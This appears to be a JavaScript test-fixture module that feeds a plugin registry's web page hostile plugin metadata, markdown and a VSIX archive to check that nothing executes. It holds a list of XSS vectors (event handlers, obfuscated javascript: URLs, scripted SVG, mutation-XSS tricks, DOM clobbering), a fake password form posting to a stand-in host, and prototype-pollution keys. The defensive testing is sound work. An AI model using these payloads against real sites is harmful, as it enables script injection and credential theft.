import { vsix } from './archives.js';
import { entry, IMAGE } from './entries.js';

/** Markup that breaks out of text, attributes, titles and scripts, and leaves a trace if it runs. */
export const markup = (field) =>
  `"'></title></script></textarea><img src=x class=injected onerror="window.injected='${field}'">${field}`;

export const SCRIPT_URL = 'javascript:window.injected=1';
export const SCRIPTED_SVG =
  '<svg xmlns="http://www.w3.org/2000/svg" viewBox="0 0 8 4" onload="window.injected=1"><script>window.injected=1</script><rect width="8" height="4" fill="teal"/></svg>';

const container = (name) => ({
  name: markup(name),
  image: IMAGE,
  command: [markup('command')],
  args: [markup('args')],
  env: [{ name: markup('env name'), value: markup('env value') }],
  volumes: [{ name: markup('volume'), mountPath: markup('mountPath') }],
  ports: [{ exposedPort: 80 }],
  commands: [{ name: markup('task'), workingDir: markup('workingDir'), command: [markup('line')] }],
  lifecycle: { preStop: { exec: { command: [markup('hook')] } } },
});

/** The fields of HOSTILE_REGISTRY that the page of evil/tool shows. */
export const SHOWN_FIELDS = [
  ...['displayName', 'title', 'description', 'category', 'container', 'init', 'command', 'args'],
  ...['env name', 'env value', 'volume', 'mountPath', 'task', 'workingDir', 'line', 'hook'],
  ...['endpoint', 'protocol', 'path', 'role', 'workspace name', 'workspace value'],
  ...['site title', 'footer'],
];

/** Markup in every field that takes free text, and script in every one that takes an address. */
export const HOSTILE_REGISTRY = {
  'pegboard.yaml': JSON.stringify({
    title: markup('site title'),
    description: markup('site description'),
    theme: { footer: markup('footer') },
  }),
  ...entry('evil/tool/1.0', {
    type: 'Theia plugin',
    displayName: markup('displayName'),
    title: markup('title'),
    description: markup('description'),
    category: markup('category'),
    icon: SCRIPT_URL,
    repository: SCRIPT_URL,
    firstPublicationDate: markup('date'),
    deprecate: { migrateTo: SCRIPT_URL },
    [markup('key')]: markup('value'),
    spec: {
      extensions: [`https://example.com/${markup('archive')}`, `vscode:extension/${markup('id')}`],
      containers: [container('container')],
      initContainers: [container('init')],
      workspaceEnv: [{ name: markup('workspace name'), value: markup('workspace value') }],
      endpoints: [
        {
          name: markup('endpoint'),
          targetPort: 80,
          attributes: { protocol: markup('protocol'), path: markup('path'), type: markup('role') },
        },
      ],
    },
  }),
  ...entry('evil/drawing/1.0', { icon: 'icon.svg', category: '__proto__' }),
  'plugins/evil/drawing/1.0/icon.svg': SCRIPTED_SVG,
  ...entry('constructor/__proto__/1.0', { repository: ` \tJaVa\nScript:window.injected=1` }),
};

/** Each line tries to run a script, load from another host, or pass for part of the page. */
export const HOSTILE_MARKDOWN = [
  '<script>window.injected=1</script>',
  '<img src=x onerror="window.injected=1">',
  '<svg onload="window.injected=1"><a xlink:href="javascript:window.injected=1">svg</a></svg>',
  `[link](${SCRIPT_URL}) <a href=" JaVa&#x09;Script:window.injected=1">tag</a>`,
  '<a href="data:text/html,<script>window.injected=1</script>">data</a>',
  '<iframe src="https://other.example/"></iframe><object data="//other.example/"></object>',
  '<style>@import "https://other.example/a.css"; body { display: none }</style>',
  '<p class="notice injected" style="position:fixed;background:url(//other.example/)">styled</p>',
  '<form action="https://other.example/"><input name="password"><button>Log in</button></form>',
  '<meta http-equiv="refresh" content="0;https://other.example/"><base href="https://other.example/">',
  '<picture><source srcset="https://other.example/a.png"><img src="//other.example/b.png"></picture>',
  '<video src="https://other.example/a.mp4" poster="https://other.example/a.png"></video>',
  '<div id="search" data-copy data-address>clobber</div><details open ontoggle="window.injected=1"><summary>more</summary></details>',
  '![drawing](drawing.svg) ![pixel](https://other.example/pixel.png)',
  '</div></section></main><noscript><p title="</noscript><img src=x onerror=window.injected=1>"></noscript>',
  '<math><mtext><table><mglyph><style><img src=x onerror="window.injected=1"></style></table></math>',
].join('\n\n');

export const HOSTILE_ARCHIVE = vsix('evil.archive@1.0.0', {
  displayName: markup('archive name'),
  description: `${markup('about')}\u0000\uffff]]>`,
  license: markup('license'),
  repository: SCRIPT_URL,
  engine: markup('engine'),
  icon: 'drawing.svg',
  files: {
    'README.md': HOSTILE_MARKDOWN,
    'CHANGELOG.md': HOSTILE_MARKDOWN,
    LICENSE: markup('licence text'),
    'drawing.svg': SCRIPTED_SVG,
  },
});
